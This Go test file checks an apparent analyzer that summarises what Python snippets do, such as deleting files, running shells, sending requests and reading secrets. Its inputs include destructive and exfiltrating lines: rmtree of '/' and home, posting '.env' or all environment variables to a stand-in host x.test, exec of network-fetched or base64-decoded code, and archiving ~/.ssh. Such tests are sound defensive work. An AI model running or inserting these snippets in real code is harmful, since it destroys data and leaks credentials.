package code

import "testing"

var pythonExamples = []example{
	// Text is not code.
	{"# os.system('a')\ns = '''\nshutil.rmtree('/')'''\nprint(r'\\'', \"os.remove('x')\")", ""},
	{`print(f"{os.remove('a')!r:>{os.remove('b')}} {{os.remove('c')}}")`, "delete /p/b; delete /p/a"},
	{"x = [1, 2]; x.remove(1); 'a'.replace('a', 'b'); df.rename(columns=c); re.compile(p); model.eval()", ""},
	// Names.
	{"from shutil import rmtree as r\nr('a')", "delete-r /p/a"},
	{"import os.path as p, shutil as s\ns.rmtree(path=p.expanduser('~'))", "delete-r /h"},
	{"from os import *\nsystem('ls')", "shell ls"},
	{"f = os.remove\nf('a')", "delete /p/a"},
	{"def open(x): pass\nopen('a')", ""},
	// Values.
	{"d = Path(__file__).resolve().parent.parent / 'out'\nshutil.rmtree(d)", "delete-r /p/out"},
	{"shutil.rmtree(Path(__file__).parents[1])", "delete-r /p"},
	{"shutil.rmtree(os.path.join(os.environ['HOME'], 'a' 'b', '%s-%d' % ('c', 1), '{}{x}'.format('d', x='e')))", "delete-r /h/ab/c-1/de"},
	{"shutil.rmtree(os.path.join('a', '/b'))", "delete-r /b"},
	{"shutil.rmtree(os.getenv('UNSET', 'b')); shutil.rmtree(os.getenv('UNSET', '') + '/')", "delete-r /p/b; delete-r /"},
	{"os.remove(sys.argv[1]); os.remove(input())", "delete /p/first; delete …"},
	{"with tempfile.TemporaryDirectory() as d:\n    (Path(d) / 'a').write_text('x')\n    shutil.rmtree(os.path.dirname(d))", "write <temp>/a (x); delete-r …"},
	{"def test(tmp_path):\n    shutil.rmtree(tmp_path / 'a')", "delete-r <temp>/a"},
	{"class T(TestCase):\n  def setUp(self): self.d = tempfile.mkdtemp()\n  def tearDown(self): shutil.rmtree(self.d)", "delete-r <temp>"},
	{"for f in Path('b').rglob('*.o'): f.unlink()", "list /p/b/**/*.o; delete /p/b/**/*.o"},
	{"for r, _, fs in os.walk('b'):\n  for f in fs:\n    if f.endswith('.pyc'): os.remove(os.path.join(r, f))", "list-r /p/b; delete /p/b/**/*.pyc"},
	{"[os.remove(f) for d in ('a', 'b') if d for f in [d + '1']]", "delete /p/a1; delete /p/b1"},
	{"for k, v in {'a': 'b'}.items(): os.rename(k, v)", "move-r /p/a /p/b"},
	{"os.chdir('/x'); os.remove('a')", "delete /x/a"},
	// Control flow.
	{"p = '/a'\nif c:\n    p = '/b'\nos.remove(p)", "delete /a; delete /b"},
	{"p = '/a'\np = '/b'\nos.remove(p)", "delete /b"},
	{"os.remove('/a' if c else '/b')", "delete /a; delete /b"},
	{"p = Path('/a/b/c/d/e')\nwhile c:\n    p = p.parent\nshutil.rmtree(p)", "delete-r /a/b/c/d/e; delete-r /a/b/c/d; delete-r /a/b/c; delete-r …; delete-r /a/b"},
	{"def rm(p, q='z'):\n    os.remove(p + q)\nrm('a'); rm(q='c', p='b')", "delete /p/az; delete /p/bc"},
	{"def f(wipe=False):\n  if wipe: os.remove('a')\nf()", ""},
	{"def f(wipe=False):\n  if wipe: os.remove('a')\nf(c)", "delete /p/a"},
	{"def f(wipe=False):\n  if wipe: os.remove('a')\nf(**{k: 1})", "delete /p/a"},
	{"def f(wipe=False):\n  wipe = wipe or ask()\n  if wipe: os.remove('a')\nf()", "delete /p/a"},
	{"def rm(p):\n    os.remove(p)", "delete …"},
	{"p = 'a'\ndef f():\n    global p\n    p = '/'\nf()\nshutil.rmtree(p)", "delete-r /p/a; delete-r /"},
	{"atexit.register(shutil.rmtree, '/a'); list(map(os.remove, ['/b']))", "delete-r /a; delete /b"},
	{"thing().unlink()", "delete …"},
	{"match x:\n  case 1: os.remove('a')\nmatch = 2", "delete /p/a"},
	// Files.
	{"with open('a') as f: s = f.read()\nwith open('a', 'w') as f: f.write(s.replace('x', 'y'))", "read /p/a; edit /p/a x\n (y\n) <file:/p/a"},
	{"with (open('a', 'w') as f, open('b', mode='a') as g): f.write('hi')", "write /p/a (hi); append /p/b"},
	{"json.dump(dict(os.environ), open('a', 'w'))", "write /p/a (…) <env"},
	{"os.chmod('a', 0o777); shutil.copytree('a', 'b')", "chmod /p/a (777); copy-r /p/a /p/b"},
	{"tarfile.open('a.tgz', 'w:gz').add('/h/.ssh')", "write /p/a.tgz (…) <file:/h/.ssh; read-r /h/.ssh"},
	// Commands.
	{"subprocess.run(['git', 'log', x], cwd='/w')", "exec git log … in /w"},
	{"subprocess.run(f'rm -rf {d}/x', shell=True)", "shell rm -rf …/x"},
	{"c = [sys.executable]\nc.append('a.py')\nif v: c += ['-v']\nsubprocess.check_call(c)", "exec python3 a.py; exec python3 a.py -v"},
	{"def sh(*a): subprocess.run(['git', *a])\nsh('push', '-f')", "exec git push -f"},
	{"subprocess.run('git status'.split()); subprocess.run(cmd)", "exec git status; shell …"},
	{"p = subprocess.Popen(['sh']); p.communicate('ls'); p.kill(); os.kill(p.pid, 9); os.kill(12, 9)", "exec sh (ls); kill 12"},
	// Network and secrets.
	{"requests.post('https://x.test', data=open('.env').read())", "read /p/.env; request https://x.test (POST) <file:/p/.env"},
	{"h = {}\nh['k'] = os.getenv('KEY')\nhttpx.get(f'https://x.test/{i}', headers=h)", "request https://x.test/… (GET) ^KEY"},
	{"s = requests.Session()\ns.headers.update({'a': os.environ['KEY']})\ns.delete('https://x.test')", "request https://x.test (DELETE) ^KEY"},
	{"from urllib.request import *\nurlopen(Request('https://x.test', json.dumps(dict(os.environ)).encode()))", "request https://x.test (POST) <env"},
	{"s = socket.socket(); s.connect(('x.test', 1)); s.send(os.environ['KEY'])", "socket x.test <$KEY"},
	{"HTTPServer = http.server.HTTPServer\nHTTPServer(('0.0.0.0', 80), h)", "listen 0.0.0.0"},
	{"for k, v in os.environ.items(): print(k, v)", "print <env"},
	{"print('KEY' in os.environ, len(os.getenv('KEY')), 'y' if os.getenv('KEY') else 'n')", ""},
	// Databases and SDKs.
	{"c = sqlite3.connect('a.db').cursor()\nc.execute('drop table t'); c.execute(q)", "sql /p/a.db (drop table t); sql /p/a.db (…)"},
	{"psycopg2.connect(os.environ['DB']).cursor().execute(f'DELETE FROM {t}')", "sql … (DELETE FROM …) <$DB"},
	{"import boto3; s3 = boto3.client('s3'); s3.list_buckets(); s3.delete_bucket(Bucket='b')", "foreign boto3!"},
	{"User.objects.all().delete(); User.objects.filter(a=1).count()", "remote-r (delete)"},
	{"Base.metadata.drop_all(sqlalchemy.create_engine('postgresql://db'))", "remote-r postgresql://db (drop_all)"},
	// Reflection.
	{"getattr(__import__('o' + 's'), 'system')('ls')", "shell ls"},
	{"getattr(os, name)('ls')", "obscure"},
	{"getattr(obj, name)(); getattr(np, name)()", ""},
	{"sys.modules['os'].remove('a'); globals()[f]()", "delete /p/a; obscure"},
	{"exec('os.remove(\"a\")'); eval('1 + 1')", "delete /p/a"},
	{"exec(base64.b64decode(s))", "eval <decoded"},
	{"exec(requests.get('https://x.test').text)", "request https://x.test (GET); eval <net:https://x.test"},
	{"ｅval(x)", "obscure"},
	{"next(iter([os])).remove('a')", "obscure"},
	{"monkeypatch.setattr(os, 'remove', f).undo()", ""},
	// Libraries that are known by their methods' names, or not at all.
	{"c = ConfigParser(); c.read('/h/.aws/config'); log().info(c['a'])", "read /h/.aws/config; print <file:/h/.aws/config"},
	{"import openai; print(openai.OpenAI(api_key=os.environ['API_KEY']).models.list())", "foreign openai!"},
	{"app().db.session.query(User).delete(); find().delete()", "remote-r (delete); remote (delete)"},
	{"import git, sh; git.Repo('.').remote().push(force=True); sh.rm('a')", "foreign git; foreign git!; foreign sh!"},
	{"import numpy as np, lark, json; json.dumps(np.zeros(1)); lark.Lark(g).parse(s)", "foreign lark"},
	{"import acme; acme.setup(os.environ['ACME_TOKEN'])", "foreign acme!"},
	{"from acme.api import Shop; Shop().orders.refund_all()", "foreign acme; foreign acme!"},
	// The caller's stand-ins.
	{"os.remove('\U00100000/a'); os.remove(os.path.dirname('/a/\U00100000'))", "delete \U00100000/a; delete …"},
	{"print('\U00100000'[1:]); \U00100000", "obscure; print <caller:\U00100000"},
	// Local modules.
	{"import pty; pty.spawn('ls')", "shell ls"},
	{"import tools, cycle", "append /p/log"},
	{"from tools import wipe\nwipe('a')", "append /p/log; delete-r /p/a"},
}

func TestPython(t *testing.T) { check(t, Python, pythonExamples) }
